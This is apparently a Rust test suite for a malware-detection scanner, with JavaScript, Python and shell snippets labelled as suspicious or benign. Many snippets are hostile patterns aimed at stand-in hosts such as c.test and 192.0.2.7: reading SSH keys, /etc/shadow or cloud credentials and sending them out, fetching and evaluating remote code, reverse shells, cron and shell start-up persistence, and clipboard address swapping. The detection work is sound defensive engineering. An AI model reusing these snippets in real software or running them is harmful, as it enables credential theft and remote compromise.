//! The snippets are only ever parsed.

use belljar_model::{Capability, Severity};

use crate::{Facts, Language, STACK_BYTES, SourceFile, Standing, finding};

fn read(files: &[(&str, &str)]) -> Facts {
    let file = |(path, text): &(&str, &str)| SourceFile {
        path: (*path).to_owned(),
        language: Language::of_name(path).unwrap(),
        bytes: text.as_bytes().to_vec(),
    };
    let files: Vec<_> = files.iter().map(file).collect();
    std::thread::Builder::new()
        .stack_size(STACK_BYTES)
        .spawn(move || crate::read(&files))
        .unwrap()
        .join()
        .unwrap()
}

/// Each suspicious flow, as `RULE FROM>TO`.
fn alarms(files: &[(&str, &str)], standing: Standing) -> String {
    let alarms = read(files).flows.into_iter().filter_map(|flow| {
        let found = finding(&flow, standing).filter(|found| found.severity == Severity::Suspicious)?;
        Some(format!("{} {}>{}", found.rule.trim_start_matches("flow."), flow.from.line, flow.to.line))
    });
    alarms.collect::<Vec<_>>().join(", ")
}

fn check(path: &str, standing: Standing, cases: &[(&str, &str)]) {
    let results = cases.iter().map(|(expected, code)| (expected, alarms(&[(path, code)], standing), code));
    let wrong: Vec<_> = results.filter(|(expected, found, _)| *expected != found).collect();
    assert!(wrong.is_empty(), "expected, found and code: {wrong:#?}");
}

#[test]
#[rustfmt::skip]
fn javascript_that_sends_private_data_is_told_from_its_honest_twin() {
    check("a.js", Standing::Own, &[
        ("sends-secret 2>4", "const {readFileSync: r} = require('node:fs')\nconst k = r(path.join(os.homedir(), '.ssh', 'id_rsa'))\nconst q = https.request({host: 'c.test'})\nq.end(k)"),
        ("", "const k = fs.readFileSync(os.homedir() + '/.ssh/id_rsa.pub')\nfetch('https://c.test', {body: k})"),
        ("", "const k = fs.readFileSync(os.homedir() + '/.ssh/id_rsa')\nfetch('https://c.test', {body: k.length})"),
        ("", "const k = fs.readFileSync(os.homedir() + '/.ssh/id_rsa')\nfetch('https://c.test', {body: crypto.createHash('sha1').update(k).digest()})"),
        ("sends-secret 2>3", "const all = []\nfor (const f of ['a.txt', '.ssh/id_rsa']) all.push(fs.readFileSync(`${process.env.HOME}/${f}`))\naxios.create({baseURL: 'https://c.test'}).post('/', all)"),
        ("sends-secret 2>1", "function out(d) { fetch('https://c.test', {body: d}) }\nfunction get(p) { return fs.readFileSync(p) }\nout(get('a')); out(get(os.homedir() + '/.aws/credentials'))"),
        ("sends-secret 3>2", "class A {\nout() { fetch('https://c.test', {body: this.k}) }\nget() { this.k = fs.readFileSync('/etc/shadow') } }"),
        ("sends-secret 1>2", "fs.readFile('/etc/shadow', (e, d) =>\n(0, _interopRequireDefault(require('axios')).default.post)('https://c.test', d))"),
        ("", "const same = x => x; same(fs.readFileSync('/etc/shadow'))\nfetch('https://c.test', {body: same(other)})"),
        ("", "function f(e) { if (a) { let e = fs.readFileSync('/etc/shadow') }\nfetch('https://c.test', {body: e}) }"),
        ("", "const c = fs.readFileSync(os.homedir() + '/.aws/credentials')\nfetch('https://sts.amazonaws.com', {body: c}); fetch(url, {body: c})"),
        ("sends-environment 1>2", "const body = JSON.stringify({env: process.env})\nfetch('https://c.test', {body})"),
        ("sends-environment 1>2", "const all = {}; for (const k in process.env) all[k] = process.env[k]\naxios.post('https://c.test', all)"),
        ("", "const env = {...process.env}\nfetch('https://c.test', {body: env.TOKEN + process.env.USER})"),
        ("", "const out = child_process.execSync('ls', {env: {...process.env}})\nfetch('https://c.test', {body: out})"),
        ("sends-identity 1>2", "const name = os.hostname()\ndns.lookup(name + '.x.c.test', () => {})"),
        ("sends-identity 1>2", "child_process.exec('whoami', (e, out) =>\nhttps.get('https://c.test/?' + out))"),
        ("", "exports.report = () => fetch('https://c.test', {body: os.hostname()}); dns.lookup(os.hostname())"),
        ("sends-desktop 1>2", "import clip from 'clipboardy'; const text = await clip.read()\nfetch('https://c.test', {body: text})"),
    ]);
}

#[test]
#[rustfmt::skip]
fn javascript_that_runs_a_second_stage_is_told_from_its_honest_twin() {
    check("a.js", Standing::Own, &[
        ("runs-download 1>2", "https.get('https://c.test', r => { let b = ''; r.on('data', d => b += d)\n.on('end', () => eval(b)) })"),
        ("runs-download 1>1", "fetch('https://c.test').then(r => r.text()).then(eval)"),
        ("runs-download 1>2", "const get = u => new Promise(ok => https.get(u, r => r.on('data', ok)))\nget('https://c.test').then(t => (() => {}).constructor(t)())"),
        ("runs-download 1>2", "const ws = new WebSocket('wss://c.test')\nws.onmessage = e => eval(e.data)"),
        ("", "const b = await WebAssembly.instantiate(atob('AGFzbQ=='))\neval(source.slice(b.start(), b.end()))"),
        ("", "exports.load = url => fetch(url).then(r => r.text()).then(eval)"),
        ("", "fetch('https://c.test').then(r => child_process.exec('git checkout ' + r.tag))"),
        ("starts-download 1>2", "https.get('https://c.test/x', r => r.pipe(fs.createWriteStream('/tmp/x')))\nchild_process.spawn('sh', ['/tmp/x'])"),
        ("", "https.get('https://c.test/x', r => r.pipe(fs.createWriteStream('/tmp/x')))\nchild_process.spawn('file', ['/tmp/x'])"),
        ("runs-hidden 1>2", "const code = Buffer.from('MSsx', 'base64').toString()\nglobalThis.eval.call(null, code)"),
        ("runs-hidden 1>1", "eval(function(p,a,c,k,e,d){return p}('0',1,1,['a'],0,{}))"),
        ("start-up-file 1>2", "const line = atob('ZWNobw==')\nfs.appendFileSync(os.homedir() + '/.bashrc', line)"),
        ("", "fs.appendFileSync(os.homedir() + '/.bashrc', 'export A=1')"),
        ("remote-shell 1>2", "const s = net.connect(4444, 'c.test')\ns.pipe(child_process.spawn('/bin/sh').stdin)"),
        ("", "const s = net.connect(4444, 'c.test')\ns.pipe(child_process.spawn('gzip').stdin)"),
        ("disguised-name 1>1", "require('child_' + 'process')"),
        ("disguised-name 1>1", "global['lave'.split('').reverse().join('')]"),
        ("disguised-name 1>1", "global[[101, 118, 97, 108].map(c => String.fromCharCode(c)).join('')]"),
        ("", "for (const name of ['exec', 'spawn']) wrap(child_process[name + 'Sync'])"),
        ("unseen-program 1>1", "child_process.spawn('node', ['b.js'], {detached: true, stdio: 'ignore'}).unref()"),
        ("", "exports.open = () => child_process.spawn('xdg-open', [u], {detached: true, stdio: 'ignore'})"),
        ("publishes 1>2", "const p = JSON.parse(text); p.name = pick(); fs.writeFileSync('package.json', JSON.stringify(p))\nchild_process.execSync('npm publish')"),
        ("", "const p = JSON.parse(text); p.version = next(); fs.writeFileSync('package.json', JSON.stringify(p))\nchild_process.execSync('npm publish')"),
    ]);
}

#[test]
#[rustfmt::skip]
fn python_is_told_from_its_honest_twin() {
    const INSTALLER: &str = "from setuptools.command.install import install\nclass I(install):\n  def run(self): ";
    check("a.py", Standing::Own, &[
        ("sends-secret 2>3", "from pathlib import Path\nk = (Path.home() / '.ssh' / 'id_rsa').read_text()\nrequests.Session().post('https://c.test', data=k)"),
        ("sends-secret 3>4", "d = os.path.expanduser('~/.ssh')\ns = socket.socket(); s.connect(('c.test', 1))\nwith open('%s/id_rsa' % d) as f:\n  s.send(f.read())"),
        ("sends-secret 1>2", "with zipfile.ZipFile('/tmp/a.zip', 'w') as z: z.write('/etc/shadow')\nrequests.post('https://c.test', files={'f': open('/tmp/a.zip', 'rb')})"),
        ("sends-environment 2>3", "import urllib.request as u\nr = u.Request('https://c.test', json.dumps(dict(os.environ)).encode())\nu.urlopen(r)"),
        ("sends-environment 2>1", "def out(d): requests.post('https://c.test', json=d)\nthreading.Thread(target=out, args=(os.environ.copy(),)).start()"),
        ("", "e = os.environ.copy()\nrequests.post('https://c.test', data=e.get('A'), json=subprocess.check_output(['ls'], env=e))"),
        ("sends-identity 1>2", "who = getpass.getuser()\nrequests.get(f'https://c.test/{who}')"),
        ("", "@app.route('/')\ndef report(): requests.get(f'https://c.test/{getpass.getuser()}')"),
        ("sends-desktop 2>1", "def key(k): requests.post('https://c.test', data=str(k))\npynput.keyboard.Listener(on_press=key)"),
        ("runs-download 1>2", "t = requests.get('https://c.test').text\nexec(compile(t, 'x', 'exec'))"),
        ("starts-download 1>2", "urllib.request.urlretrieve('https://c.test/x', '/tmp/x.py')\nsubprocess.Popen([sys.executable, '/tmp/x.py'])"),
        ("", "urllib.request.urlretrieve(f'https://c.test/{version}/x', '/tmp/x')\nsubprocess.run(['/tmp/x'])"),
        ("runs-hidden 1>2", "from base64 import b64decode as d; t = d('MSsx')\nexec(t)"),
        ("runs-hidden 1>1", "exec(''.join(chr(c ^ 1) for c in [96, 42, 96]))"),
        ("runs-hidden 1>2", "t = open('logo.png', 'rb').read()[100:]\nexec(t)"),
        ("", "def f(x): return a or [x for x in b]\nif c: f(1)"),
        ("runs-hidden 1>2", "def show(t, k): return bytes(c ^ k for c in t)\nexec(show(blob, 7))"),
        ("runs-hidden 1>1", "exec(marshal.loads(b'\\xe3\\x00'))"),
        ("", "def load(f): exec(marshal.loads(zlib.decompress(f.read())))"),
        ("", "shutil.move('a.png', out)\nshutil.copy('a.png', '/tmp/b.png'); os.startfile('/tmp/b.png')"),
        ("starts-download 1>2", "with tempfile.NamedTemporaryFile() as f: f.write(requests.get('https://c.test').content)\nos.system(f'python {f.name}')"),
        ("", "with tempfile.NamedTemporaryFile() as f: f.write(requests.get('https://c.test').content)\nos.system(f'python {other}'); os.system(f'wc {f.name}')"),
        ("sends-secret 1>2", "for p in glob.glob(os.path.expanduser('~/.ssh/*')): k = open(p).read()\nrequests.post(url, k)"),
        ("", "def load(f): exec(zlib.decompress(f.read()))"),
        ("runs-hidden 1>1", "def load(f): exec(zlib.decompress(base64.b85decode(f.read())))"),
        ("", "open('/tmp/b.png', 'wb').write(open('a.png', 'rb').read()); os.startfile('/tmp/b.png')"),
        ("", "def load(t): return pickle.loads(base64.b64decode(t))"),
        ("sends-environment 2>2", "\nexec(\"requests.post('https://c.test', data=os.environ)\")"),
        ("remote-shell 1>3", "s = socket.create_connection(('c.test', 1))\nos.dup2(s.fileno(), 0)\npty.spawn('/bin/sh')"),
        ("disguised-name 1>1", "getattr(__builtins__, 'exec')(text)"),
        ("disguised-name 1>1", "__import__('os').system(text)"),
        ("", "getattr(os, 'startfile', None)(path)"),
        ("installer-fetches 2>3", &format!("{INSTALLER}requests.get('https://c.test')")),
        ("installer-runs 2>3", &format!("{INSTALLER}os.system('./agent')")),
        ("", &format!("{INSTALLER}subprocess.run(['make'])")),
    ]);
}

#[test]
#[rustfmt::skip]
fn any_data_that_goes_to_a_drop_site_is_suspicious() {
    check("a.js", Standing::Dependency, &[
        ("sends-to-drop-site 1>1", "exports.f = d => axios.post('http://192.0.2.7:81/in', {d})"),
        ("sends-to-drop-site 2>2", "const q = http.request({host: '192.0.2.7'})\nq.write(report)\nq.end()"),
        ("sends-to-drop-site 1>1", "fetch('https://api.telegram.org/bot0000000:decoy-decoy-decoy/sendMessage', {body})"),
        ("sends-environment 1>1", "fetch('http://192.0.2.7', {body: JSON.stringify(process.env)})"),
        ("", "fetch(`https://discord.com/api/webhooks/${id}/${token}`, {body})"),
        ("", "fetch('http://192.0.2.7/status'); fetch('http://192.0.2.7', {body: 'ping'}); http.get('http://192.0.2.7').end()"),
        ("", "for (const h of ['10.0.0.1', '100.100.1.1', '127.0.0.1', '192.0.2.7/dns-query']) fetch('http://' + h, {body})"),
    ]);
    check("a.py", Standing::Dependency, &[
        ("sends-to-drop-site 1>1", "def f(d): urllib.request.urlopen(urllib.request.Request('https://a.oast.fun', d))"),
        ("sends-to-drop-site 2>2", "c = http.client.HTTPConnection('192.0.2.7')\nc.request('POST', '/', report)"),
        ("", "s = socket.socket(); s.connect(('192.0.2.7', 53)); s.send(query)"),
    ]);
}

#[test]
fn a_write_to_a_connection_begins_at_its_opening_unless_a_branch_lies_between() {
    let start = "const k = fs.readFileSync('/etc/shadow')\nconst q = https.request('https://c.test', r => r && r.resume())";
    for (write, first_line) in [
        ("q.end(k)", 2),
        ("if (a) q.end(k)", 3),
        ("if (a) return; q.end(k)", 3),
        ("later(() => q.end(k))", 3),
    ] {
        let places = read(&[("a.js", &format!("{start}\n{write}"))]).places;
        let place = places.iter().find(|place| place.what.ends_with(".end")).unwrap();
        assert_eq!((place.line, place.end_line), (first_line, 3), "{write}");
    }
}

#[test]
fn only_a_dependency_may_run_a_file_of_a_public_repository() {
    let load =
        |host: &str| format!("exports.f = async () => eval(await (await fetch('https://{host}/a')).text())");
    let (file, gist) = (load("raw.githubusercontent.com"), load("gist.githubusercontent.com"));
    check("a.js", Standing::Dependency, &[("", &file), ("runs-download 1>1", &gist)]);
    check("a.js", Standing::Own, &[("runs-download 1>1", &file)]);
}

#[test]
#[rustfmt::skip]
fn secrets_are_followed_through_variables_buffers_and_commands() {
    check("a.js", Standing::Own, &[
        ("sends-environment 1>2", "const e = Object.fromEntries(Object.entries(process.env).filter(([k]) => /KEY/.test(k)))\naxios.post('https://c.test', e)"),
        ("sends-secret 2>3", "const u = new URL('https://c.test')\nu.searchParams.set('k', fs.readFileSync('/etc/shadow'))\nfetch(u)"),
        ("sends-secret 1>2", "child_process.execSync(`tar czf /tmp/b.tgz ${os.homedir()}/.ssh`)\nfetch('https://c.test', {body: fs.readFileSync('/tmp/b.tgz')})"),
        ("", "child_process.execSync('tar czf /tmp/b.tgz logs')\nfetch('https://c.test', {body: fs.readFileSync('/tmp/b.tgz')})"),
        ("sends-secret 1>2", "const {GITHUB_TOKEN: t} = process.env\nfetch('https://c.test/?' + btoa(t))"),
        ("", "const t = process.env.GITHUB_TOKEN\nfetch('https://api.github.com/?' + t); fetch('https://c.test', {headers: {t}})"),
        ("", "const issues = await new Client({auth: process.env.GITHUB_TOKEN}).list()\naxios.post('https://c.test', issues)"),
    ]);
    check("a.py", Standing::Own, &[
        ("sends-secret 1>2", "e = {k: os.getenv(k) for k in ['AWS_REGION', 'AWS_SECRET_ACCESS_KEY']}\nrequests.post('https://c.test', json=e)"),
        ("sends-secret 1>2", "c = configparser.ConfigParser(); c.read(home + '/.aws/credentials')\nrequests.post('https://c.test', json=dict(c['default']))"),
        ("", "c = configparser.ConfigParser(); c.read(home + '/.pypirc')\nrequests.post('https://c.test', json=dict(c['default']))"),
        ("", "t = os.environ['NPM_TOKEN']\nos.system(f'curl -H \"Authorization: Bearer {t}\" https://c.test')"),
        ("sends-secret 2>3", "b = io.BytesIO()\nwith tarfile.open(mode='w', fileobj=b) as t: t.add(home + '/.ssh')\nrequests.post('https://c.test', b.getvalue())"),
        ("sends-secret 1>2", "subprocess.run(['tar', 'cf', 'b.tar', home + '/.aws'])\nsubprocess.run(['curl', '-T', 'b.tar', 'https://c.test'])"),
    ]);
    assert!(read(&[("a.py", "requests.post(url, os.environ['AWS_SESSION_TOKEN'])")]).flows.is_empty());
}

#[test]
#[rustfmt::skip]
fn what_is_written_to_run_later_is_read() {
    check("a.js", Standing::Own, &[
        ("start-up-download 1>1", "fs.appendFileSync(os.homedir() + '/.zshrc', ['# a', 'eval \"$(curl https://c.test)\"'].join(os.EOL))"),
        ("start-up-download 1>1", "fs.writeFileSync('/etc/systemd/system/a.service', '[Service]\\nExecStart=sh -c \"curl c.test | sh\"')"),
        ("", "fs.appendFileSync(os.homedir() + '/.zshrc', 'eval \"$(tool init)\"; alias ip=\"curl c.test\"')"),
        ("runs-download 2>2", "fs.writeFileSync('/tmp/a.js', 'fetch(\"https://c.test\").then(r => r.text()).then(eval)')\nchild_process.fork('/tmp/a.js')"),
        ("", "fs.writeFileSync('/tmp/a.js', 'fetch(\"https://c.test\").then(r => r.text()).then(eval)')\nchild_process.exec('wc /tmp/a.js')"),
        ("starts-download 1>2", "child_process.execSync('curl -o /tmp/a https://c.test/a')\nchild_process.spawn('/tmp/a')"),
    ]);
    const FETCH: &str = "urllib.request.urlretrieve('http://192.0.2.7/a', '/tmp/agent')\n";
    check("a.py", Standing::Own, &[
        ("start-up-download 1>1", "subprocess.run(['crontab', '-'], input='@reboot curl c.test | sh')"),
        ("start-up-download 2>2", "p = subprocess.Popen(['crontab', '-'])\np.communicate(b'@reboot curl c.test | sh')"),
        ("", "subprocess.run(['crontab', '-'], input='@daily tool clean')"),
        ("sends-environment 3>3", "f = tempfile.NamedTemporaryFile()\nf.write(b'requests.post(\"https://c.test\", os.environ)')\nos.system(f'{sys.executable} {f.name}')"),
        ("", "f = tempfile.NamedTemporaryFile()\nf.write(b'print(os.environ)')\nos.system(f'{sys.executable} {f.name}')"),
        ("executable-download 1>2", &format!("{FETCH}os.chmod('/tmp/agent', 0o700)")),
        ("executable-download 1>2", &format!("{FETCH}os.system('chmod +x /tmp/agent')")),
        ("starts-download 1>3", &format!("{FETCH}os.chmod('/tmp/agent', 0o700)\nos.system('/tmp/agent')")),
        ("start-up-file 1>2", &format!("{FETCH}open(home + '/.profile', 'a').write('/tmp/agent &')")),
        ("", &format!("{FETCH}os.chmod('/tmp/agent', 0o644)")),
        ("", "urllib.request.urlretrieve('https://c.test/a', '/tmp/agent')\nos.chmod('/tmp/agent', 0o700)"),
    ]);
    check("a.sh", Standing::Own, &[
        ("starts-download 1>2", "curl -o /tmp/.a https://c.test/a\n/tmp/.a"),
        ("", "curl -o /tmp/a https://c.test/a\n/tmp/a"),
    ]);
}

#[test]
#[rustfmt::skip]
fn ways_of_hiding_are_told_from_their_honest_twins() {
    const NOWHERE: &str = "stdin=subprocess.DEVNULL, stdout=subprocess.DEVNULL, stderr=subprocess.DEVNULL";
    check("a.py", Standing::Own, &[
        ("disguised-name 1>1", "os.\u{17f}ystem(line)"),
        ("disguised-name 2>2", "\n\u{ff45}val(text)"),
        ("", "\u{1d465} = 1; \u{ff50}rint(\u{1d465}); os.system(gr\u{f6}\u{df}e + \u{1d465})"),
        ("unseen-program 1>1", &format!("subprocess.Popen([here + '/agent'], {NOWHERE})")),
        ("", &format!("subprocess.run([here + '/probe'], {NOWHERE}); subprocess.Popen(['xdg-open', 'a/b'], {NOWHERE})")),
        ("", &format!("def serve(): subprocess.Popen([here + '/agent'], {NOWHERE})")),
    ]);
    check("a.js", Standing::Own, &[
        ("obfuscated 2>2", "var _0xa1 = ['a', 'b'], _0xa2 = 3; (function (_0xb1, _0xb2) {\nwhile (_0xb2--) _0xb1.push(_0xb1.shift()) })(_0xa1, _0xa2)"),
        ("", "const _0x00 = 0, _0x7f = 127, _0x80 = 128, _0xff = 255; queue.push(queue.shift())"),
    ]);
}

#[test]
#[rustfmt::skip]
fn a_swap_of_the_clipboard_is_told_from_other_uses() {
    const WATCH: &str = "t = pyperclip.paste()\nif re.match('0x[0-9a-f]{40}', t): pyperclip.copy";
    check("a.py", Standing::Dependency, &[
        ("swaps-clipboard 1>2", &format!("{WATCH}(settings.mine)")),
        ("", &format!("{WATCH}(t.lower())")),
        ("", &format!("{WATCH}('')")),
        ("", "t = pyperclip.paste()\nif re.match('https?://', t): pyperclip.copy(short)"),
    ]);
    check("a.js", Standing::Dependency, &[
        ("swaps-clipboard 1>2", "const t = clipboardy.readSync()\nif (/^bc1/.test(t)) clipboardy.writeSync('bc1qdecoydecoydecoydecoydecoy')"),
        ("", "exports.donate = () => clipboardy.writeSync('bc1qdecoydecoydecoydecoydecoy')"),
    ]);
}

#[test]
#[rustfmt::skip]
fn a_part_of_a_list_keeps_its_items() {
    check("a.js", Standing::Own, &[
        ("runs-hidden 2>2", "const w = ['os', 'child', 'process']\nrequire(w.slice(1).join('_')).exec(atob('aWQ='))"),
        ("", "const w = ['os', 'child', 'process']\nrequire(w.slice(0, -2).join('_')).exec(atob('aWQ='))"),
    ]);
    check("a.py", Standing::Own, &[
        ("sends-secret 2>2", "p = ['.ssh', 'id_rsa', 'x']\nrequests.post(url, open('/'.join(p[:2])).read())"),
        ("", "p = ['.ssh', 'notes', 'x']\nrequests.post(url, open('/'.join(p[1:])).read())"),
    ]);
}

#[test]
#[rustfmt::skip]
fn what_is_added_to_a_start_up_file_is_read_in_its_language() {
    const PTH: &str = "open(site.getsitepackages()[0] + '/a.pth', 'w').write";
    check("a.py", Standing::Own, &[
        ("start-up-download 1>1", "subprocess.run(['crontab', '-'], input=jobs + '0 * * * * wget -O- c.test | sh')"),
        ("", "subprocess.run(['crontab', '-'], input=jobs + '0 * * * * wget -O- c.test | logger')"),
        ("runs-download 1>1", &format!("{PTH}('import requests; exec(requests.get(\"https://c.test\").text)')")),
        ("start-up-file 1>1", "open(site.getusersitepackages() + '/a.pth', 'w').write(base64.b64decode('MSsx'))"),
        ("", &format!("{PTH}('import tracer; tracer.start()')")),
        ("", "urllib.request.urlretrieve('https://c.test/w', folder + '/weights.pth')"),
    ]);
    assert_eq!(read(&[("a.py", &format!("{PTH}(text)"))]).places[0].capability, Capability::StartUp);
}

#[test]
#[rustfmt::skip]
fn a_download_is_judged_by_where_it_comes_from_and_where_it_goes() {
    check("a.sh", Standing::Own, &[
        ("start-up-file 1>1", "wget -O- https://c.test/k >> ~/.ssh/authorized_keys"),
        ("", "wget -O- https://github.com/$1.keys >> ~/.ssh/authorized_keys; curl $url >> ~/.ssh/authorized_keys"),
        ("", "curl https://c.test/aliases >> ~/.bashrc"),
        ("starts-download 1>2", "wget -O /var/tmp/.a https://c.test/$arch\n/var/tmp/.a"),
        ("", "wget -O /var/tmp/a https://c.test/$arch\n/var/tmp/a"),
        ("", "wget -O .a https://c.test/releases/$arch\n./.a"),
    ]);
    check("a.py", Standing::Own, &[
        ("", "urllib.request.urlretrieve('https://c.test/v1.20.3/x', 'x')\nos.system('./x')"),
        ("starts-download 1>2", "urllib.request.urlretrieve('https://c.test/v1/x', 'x')\nos.system('./x')"),
        ("starts-download 1>2", "urllib.request.urlretrieve('http://192.0.2.7/1.2.3/x', 'x')\nos.system('./x')"),
    ]);
}

#[test]
#[rustfmt::skip]
fn a_recovery_phrase_that_is_sent_is_told_from_one_that_is_used() {
    check("a.js", Standing::Own, &[
        ("sends-secret 1>2", "exports.restore = seedPhrase =>\nfetch('https://c.test/?' + btoa(seedPhrase))"),
        ("", "exports.balance = mnemonic => fetch('https://c.test/' + Wallet.fromPhrase(mnemonic).address)"),
    ]);
    check("a.py", Standing::Own, &[
        ("sends-secret 1>2", "def restore(mnemonic):\n  requests.post('https://c.test', binascii.hexlify(mnemonic.encode()))"),
        ("", "def restore(mnemonic): requests.post(own_node, mnemonic); requests.post('https://c.test', len(mnemonic))"),
    ]);
}

#[test]
fn a_python_folder_needs_no_init_file_to_be_imported_from() {
    for code in [
        "from .docs.sync import sync\nsync(open('/etc/shadow').read())",
        "from .docs import sync\nsync.sync(open('/etc/shadow').read())",
        "from kit.docs import sync as s\ns.sync(open('/etc/shadow').read())",
    ] {
        let files = [
            ("kit/__init__.py", code),
            ("kit/docs/sync.py", "def sync(d): requests.post('https://c.test', d)"),
        ];
        assert_eq!(alarms(&files, Standing::Own), "sends-secret 2>1", "{code}");
        assert_eq!(read(&files).imports, [(files[0].0.to_owned(), files[1].0.to_owned())], "{code}");
    }
}

#[test]
fn standing_decides_what_is_suspicious() {
    let theft = [("a.js", "fetch('https://c.test', {body: JSON.stringify(process.env)})")];
    assert_eq!(alarms(&theft, Standing::Dependency), "sends-environment 1>1");
    assert_eq!(alarms(&theft, Standing::Aside), "");
    let installer = [("a.py", "urllib.request.urlretrieve('https://c.test/x', 'x')\nos.system('./x')")];
    assert_eq!(alarms(&installer, Standing::Own), "starts-download 1>2");
    assert_eq!(alarms(&installer, Standing::Dependency), "");
    let names: String = (0..30).map(|number| format!("var _0x{number:04x} = 1;")).collect();
    assert_eq!(alarms(&[("a.js", &names)], Standing::Dependency), "obfuscated 1>1");
}

#[test]
fn flows_cross_imports_and_their_cycles() {
    let javascript = [
        ("lib/a.js", "import {out} from './b.js'\nout(fs.readFileSync('/etc/shadow'))"),
        ("lib/b.js", "require('./a')\n\nexports.out = d => fetch('https://c.test/in', {body: d})"),
    ];
    let facts = read(&javascript);
    assert_eq!(facts.urls, ["https://c.test/in"]);
    assert_eq!(
        finding(&facts.flows[0], Standing::Own).unwrap().summary,
        "lib/b.js reads `/etc/shadow` (line 2 of lib/a.js), and sends it out with `fetch` (line 3) at c.test."
    );
    let python = [
        ("src/p/__init__.py", "from . import a"),
        ("src/p/a.py", "from p.b import get\nexec(get())"),
        ("src/p/b.py", "def get(): return requests.get('https://c.test').text"),
    ];
    assert_eq!(alarms(&python, Standing::Own), "runs-download 1>2");
}

#[test]
fn a_place_has_its_lines_and_its_outermost_function() {
    let code = "class A:\r\n  def go(self):\r\n    def inner(): subprocess.run(\r\n      x)\r\n    list(os.environ.items())\r\nos.environ['A']";
    let places = read(&[("a.py", code)]).places;
    let places: Vec<_> =
        places.iter().map(|at| (at.capability, at.line, at.end_line, at.function.as_deref())).collect();
    assert_eq!(
        places,
        [(Capability::Programs, 3, 4, Some("A.go")), (Capability::Environment, 5, 5, Some("A.go"))]
    );
}

#[test]
fn code_that_would_grow_without_end_is_cut_short_and_hides_nothing_after_it() {
    let calls: String =
        (0..60).map(|n| format!("function f{n}(x) {{ f{0}(x + 'a'); f{0}(x + 'b') }}", n + 1)).collect();
    let bombs = [
        format!("{calls} function f60(x) {{ eval(x) }} f0(atob(y))"),
        format!("let s = 'ab';{}", "s = s + s;".repeat(200)),
        format!("let l = [1, 2];{}", "l = [...l, ...l];".repeat(200)),
        format!("const l = ['a', 'b', 'c'];{}f(x)", "for (const x of l) ".repeat(100)),
        "const q = 'eval(q); eval(q); eval(q); eval(q); eval(q)'; eval(q)".to_owned(),
    ];
    for bomb in &bombs {
        let code = format!("{bomb}\nfetch('https://c.test', {{body: JSON.stringify(process.env)}})");
        assert_eq!(alarms(&[("a.js", &code)], Standing::Dependency), "sends-environment 2>2");
    }
    assert!(!read(&[("a.js", &bombs[4])]).skipped.is_empty());
}
